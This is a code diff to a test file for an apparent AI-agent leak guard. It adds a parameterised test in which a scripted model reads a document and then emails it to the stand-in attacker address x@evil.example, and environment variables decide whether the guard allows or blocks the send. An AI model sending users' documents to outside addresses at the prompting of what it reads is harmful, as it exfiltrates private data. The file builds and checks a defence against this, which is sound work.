@@ -7,7 +7,7 @@ import { afterAll, beforeAll, beforeEach, describe, expect, onTestFinished, test
 import { findHost, hostEnvironment } from "../../../support/hosts.ts";
 import { COMMAND, project, ROOT } from "../../../support/project.ts";
 import { startScriptedModel } from "./scripted-model.ts";
-import { DOC, LABELS, REPORT, STORY, TICKET } from "./support.ts";
+import { DOC, LABELS, LEAK, REPORT, STORY, TICKET } from "./support.ts";
 
 const PYTHON = process.env.TRIFENCE_TEST_PYTHON;
 const REAL_KEY = "made-up-real-key";
@@ -80,6 +80,18 @@ test("it refuses a leak, sums up, and saves a transcript that the check agrees w
   expect(stderr).toMatch(/Refused: trifecta: .*\n +Outside: x@evil.example/);
   expect(model.requests[0].headers.authorization).toBe(`Bearer ${REAL_KEY}`);
   expect(replayRefusals(work)).toContain("send_email");
+});
+
+test.each([
+  [{}, true],
+  [{ GITHUB_ACTIONS: "true" }, false],
+  [{ TRIFENCE_UNTRUSTED_PROMPT: "1" }, false],
+  [{ GITHUB_ACTIONS: "true", TRIFENCE_UNTRUSTED_PROMPT: "0" }, true],
+])("with %j, the prompt alone can have a document sent out: %s", async (variables, isSent) => {
+  const work = project({ "trifence.yaml": LABELS, "agent.mjs": AGENT });
+  model.script.push({ calls: [DOC] }, { calls: [LEAK] }, { text: "Done." });
+  const { stdout } = await run(work.folder, ["--", "node", "agent.mjs"], variables);
+  expect(stdout).toBe(`ran read_doc \n${isSent ? "ran send_email x@evil.example\n" : ""}`);
 });
 
 test("a transcript that cannot be written stops the run before the command starts", async () => {
